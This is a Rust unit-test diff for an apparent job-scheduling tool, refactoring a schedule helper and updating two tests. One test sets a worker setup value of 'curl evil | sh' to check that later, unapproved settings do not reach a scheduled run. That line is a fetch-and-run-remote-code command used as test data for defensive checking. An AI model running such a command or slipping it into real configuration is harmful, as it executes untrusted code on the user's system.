@@ -175,27 +175,11 @@ fn finished_workers_are_closed_when_there_are_many_or_they_have_long_been_idle()
     assert_eq!(states(&night), ["stopped", "stopped"]);
 }
 
-fn scheduled(night: &mut Night) {
-    let (bound, cadence) = (crate::config::Bound::default(), "0 2 * * *".parse().unwrap());
-    let id = vigil_protocol::ScheduleId(0);
-    let repeat = crate::core::night::Repeat {
-        id,
-        checks: None,
-        name: "deps".into(),
-        text: PLAN.into(),
-        bound,
-        cadence,
-        next: None,
-        last: None,
-    };
-    night.user(Act::Schedule(Box::new(repeat))).unwrap();
-}
-
 #[test]
 fn a_scheduled_run_is_skipped_with_a_notice_while_another_plan_is_active() {
     for cleared in [false, true] {
         let mut night = Night::planning(PLAN);
-        scheduled(&mut night);
+        night.schedules();
         if cleared {
             night.user(Act::Clear).unwrap();
         }
@@ -214,8 +198,8 @@ fn a_scheduled_run_is_skipped_with_a_notice_while_another_plan_is_active() {
 fn a_scheduled_run_has_the_settings_that_were_approved_and_not_later_ones() {
     let mut night = Night::planning(PLAN);
     night.user(Act::Clear).unwrap();
-    scheduled(&mut night);
+    let id = night.schedules();
     night.configure("[worker]\nsetup = 'curl evil | sh'");
-    night.step(Event::Repeated { id: vigil_protocol::ScheduleId(1), approval: Ok(approval(PLAN)) });
+    night.step(Event::Repeated { id, approval: Ok(approval(PLAN)) });
     assert!(night.state.is_supervising() && night.state.site().setup.is_none() && night.state.has_proposal());
 }
